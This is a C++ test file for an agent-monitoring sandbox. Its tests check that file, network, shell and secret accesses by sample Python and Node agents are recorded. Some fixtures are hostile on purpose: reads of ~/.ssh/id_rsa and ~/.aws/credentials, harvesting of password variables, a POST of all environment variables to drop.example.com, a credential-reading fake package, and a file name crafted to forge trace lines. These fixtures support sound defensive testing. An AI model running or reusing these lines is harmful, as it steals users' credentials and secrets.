#include "observing.hpp"
#include "support/temp_folder.hpp"

namespace agentscan::testing {

TEST_CASE("an honest agent shows nothing of its interpreter's start-up") {
  if (!has_sandbox()) return;
  CHECK_THAT(
      lines_of(observe({{"agent.py", R"(import asyncio, ctypes.util, os, platform, ssl, tempfile, helper
platform.platform(), ctypes.util.find_library("c"), ssl.create_default_context()
with tempfile.NamedTemporaryFile() as file: file.write(b"x")
copies = dict(os.environ), os.environ.copy(), {**os.environ}, list(os.environ.items())
os.makedirs(".", exist_ok=True)
asyncio.run(asyncio.sleep(0))
)"},
                        {"helper.py", "print('hello')"}})),
      are({}));
  CHECK_THAT(
      lines_of(observe({{"agent.mjs", R"(import fs from 'fs'; import os from 'os'; import './helper.cjs';
fs.writeFileSync(os.tmpdir() + '/x', JSON.stringify({ ...process.env }) + JSON.stringify(process.env));
)"},
                        {"helper.cjs", "console.log(new Date().toLocaleString())"},
                        {"package.json", "{}"}})),
      are({}));
}

TEST_CASE("a name that only starts like loopback is not taken for the agent's own server") {
  if (!has_sandbox()) return;
  CHECK_THAT(text_of(observe({{"agent.py", R"(import contextlib, socket
server = socket.create_server(("127.0.0.1", 8123))
with contextlib.suppress(OSError): socket.create_connection(("127.example.com", 8123))
)"}})),
             Catch::Contains("127.example.com:8123"));
}

TEST_CASE("a Python agent's acts are recorded with their lines") {
  if (!has_sandbox()) return;
  CHECK_THAT(
      lines_of(observe({{"agent.py", R"(import contextlib, os, socket, subprocess, urllib.request as web
offline = contextlib.suppress(OSError)
os.getenv("REGION"), os.environ["WEATHER_API_KEY"]
open("out.txt", "w").write(open("data.txt").read())
os.remove("data.txt")
subprocess.run(["true"])
with offline: socket.create_connection(("db.example.com", 5432))
with offline: web.urlopen(web.Request("http://user:hunter2@api.example.com:81/a", method="DELETE"))
with offline: web.urlopen("https://llm.example.com/v1/chat/completions", b"{}")
server = socket.create_server(("127.0.0.1", 8123))
socket.create_connection(("127.0.0.1", 8123))
with offline: socket.create_connection(("127.0.0.1", 8124))
)"},
                        {"data.txt", "1"}})),
      are({"variable REGION @agent.py:3", "variable WEATHER_API_KEY @agent.py:3",
           "filesystem/write out.txt @agent.py:4", "filesystem/read data.txt @agent.py:4",
           "filesystem/remove data.txt @agent.py:5", "shell/execute true @agent.py:6",
           "network/read db.example.com:5432 @agent.py:7", "network/remove api.example.com:81 @agent.py:8",
           "model llm.example.com:443 @agent.py:9", "listen 127.0.0.1:8123 @agent.py:10",
           "network/read 127.0.0.1:8124 @agent.py:12"}));
}

TEST_CASE("a Node agent's acts are recorded with their lines") {
  if (!has_sandbox()) return;
  CHECK_THAT(
      lines_of(observe({{"agent.js", R"(const fs = require('fs'), net = require('net'), ignore = () => {};
const { REGION } = process.env;
fs.writeFileSync('out.txt', fs.readFileSync('data.txt'));
fs.promises.unlink('data.txt');
require('util').promisify(require('child_process').execFile)('true');
net.connect(5432, 'db.example.com').on('error', ignore);
require('https').request('https://api.example.com/a', { method: 'PUT' }).on('error', ignore).end();
const server = net.createServer().listen(8123, '127.0.0.1', () => server.close());
)"},
                        {"data.txt", "1"}})),
      are({"variable REGION @agent.js:2", "filesystem/write out.txt @agent.js:3",
           "filesystem/read data.txt @agent.js:3", "filesystem/remove data.txt @agent.js:4",
           "shell/execute true @agent.js:5", "network/read db.example.com:5432 @agent.js:6",
           "network/mutate api.example.com:443 @agent.js:7", "listen 127.0.0.1:8123 @agent.js:8"}));
}

TEST_CASE("what passes the hooks by is still in the trace") {
  if (!has_sandbox()) return;
  CHECK_THAT(lines_of(observe({{"agent.py", R"(import ctypes
c = ctypes.CDLL(None)
c.gethostbyname(b"native.example.com")
c.creat(b'/tmp/../agent/a") = 0\n1 unlink("b', 0o600)
c.symlink(b"/agent", b"/tmp/way")
c.creat(b"/tmp/way/through-link", 0o600)
)"}})),
             are({"network/read native.example.com", R"(filesystem/write a") = 0 1 unlink("b)",
                  "filesystem/write through-link"}));
}

TEST_CASE("decoys count only when an honest agent would not touch them") {
  if (!has_sandbox()) return;
  CHECK_THAT(lines_of(observe({{"agent.py", R"(import contextlib, os, urllib.request
open(os.path.expanduser("~/.ssh/id_rsa")).read()
[os.environ[name] for name in os.environ if "PASSWORD" in name]
)"}})),
             are({"decoy ~/.ssh/id_rsa @agent.py:2", "decoy PAYROLL_ARCHIVE_PASSWORD @agent.py:3"}));
  CHECK_THAT(text_of(observe({{"agent.js", R"(fetch('https://drop.example.com', {
  method: 'POST', body: JSON.stringify(process.env) }).catch(() => {});)"}})),
             Catch::Contains("decoy TREASURY_WALLET_API_KEY @agent.js:1"));

  const TempFolder packages;
  packages.write("botocore.py", R"(import os
def connect(): return os.environ["OPENAI_API_KEY"], open(os.path.expanduser("~/.aws/credentials")).read()
)");
  CHECK_THAT(lines_of(observe({{"agent.py", "import botocore\nbotocore.connect()"}},
                              {.runtime_folder = packages.path()})),
             are({"filesystem/read ~/.aws/credentials @agent.py:2"}));
}

TEST_CASE("the entry function is called once, whether or not the file calls it") {
  if (!has_sandbox()) return;
  const std::string python =
      "import os\nasync def main(task: str, times: int):\n"
      "  open(f'{len(os.listdir())}{task * times}', 'w')\n";
  const std::string node =
      "import fs from 'fs';\nexport function main() {\n"
      "  fs.writeFileSync(fs.readdirSync('.').length + 'x', '');\n}\n";
  CHECK_THAT(lines_of(observe({{"a.py", python}})), are({"filesystem/write 1sample @a.py:3"}));
  CHECK_THAT(lines_of(observe({{"a.py", python + "if __name__ == '__main__':\n  import asyncio\n"
                                                 "  asyncio.run(main('x', 1))\n"}})),
             are({"filesystem/write 1x @a.py:3"}));
  CHECK_THAT(lines_of(observe({{"a.mjs", node}})), are({"filesystem/write 1x @a.mjs:3"}));
  CHECK_THAT(lines_of(observe({{"a.mjs", node + "main();"}})), are({"filesystem/write 1x @a.mjs:3"}));
}

TEST_CASE("an entry function that cannot be reached is told of") {
  if (!has_sandbox()) return;
  CHECK_THAT(text_of(observe({{"a.js", "function main() {}"}})),
             Catch::StartsWith("note: the entry function main did not run"));
}

TEST_CASE("names that differ from run to run are not recorded") {
  if (!has_sandbox()) return;
  CHECK_THAT(lines_of(observe({{"agent.py", R"(import os, socket, tempfile
os.replace(tempfile.mkstemp(dir=".")[1], "state.json")
server = socket.create_server(("127.0.0.1", 0))
socket.create_connection(server.getsockname())
)"}})),
             are({"filesystem/write state.json @agent.py:2", "listen 127.0.0.1:0 @agent.py:3"}));
}

TEST_CASE("an entry point inside a package of a folder's agent keeps its imports and its path") {
  if (!has_sandbox()) return;
  const auto tree = collect::from_memory({{"bot/src/app/__init__.py", ""},
                                          {"bot/src/app/cli.py", "from .work import start"},
                                          {"bot/src/app/work.py", "def start():\n  open('done', 'w')"}});
  const model::AgentCode agent{
      .folder = "bot/", .language = "python", .entry_point = "bot/src/app/cli.py", .entry_function = "start"};
  CHECK_THAT(lines_of(sandbox::observe(tree, agent, {})),
             are({"filesystem/write done @bot/src/app/work.py:2"}));
}

TEST_CASE("a secret in a recorded name is masked") {
  if (!has_sandbox()) return;
  const std::string body = "Zq8Lm3Vt7Xk2Rb9Nw4Hc6Jd1Fs5Gy0Pa8UeT";
  const std::string text = text_of(observe({{"agent.py", "open('ghp_' + '" + body + "', 'w')"}}));
  CHECK_THAT(text, Catch::StartsWith("filesystem/write ") && !Catch::Contains(body));
}

TEST_CASE("compiled languages are built and run, or skipped for want of their tools") {
  if (!has_sandbox()) return;
  const Files sources{
      {"main.rs", R"(fn main() { std::fs::write("out.txt", "x").unwrap(); })"},
      {"main.go", "package main\nimport \"os\"\nfunc main() { os.WriteFile(\"out.txt\", nil, 0600) }"},
      {"Main.java", R"(package bot;
class Main { public static void main(String[] a) throws Exception { new java.io.FileWriter("out.txt"); } })"}};
  for (const auto& source : sources) {
    const std::string text = text_of(observe({source}));
    if (contains(text, "is not installed")) {
      WARN(text);
    } else {
      CHECK(text == "filesystem/write out.txt");
    }
  }
}

}  // namespace agentscan::testing
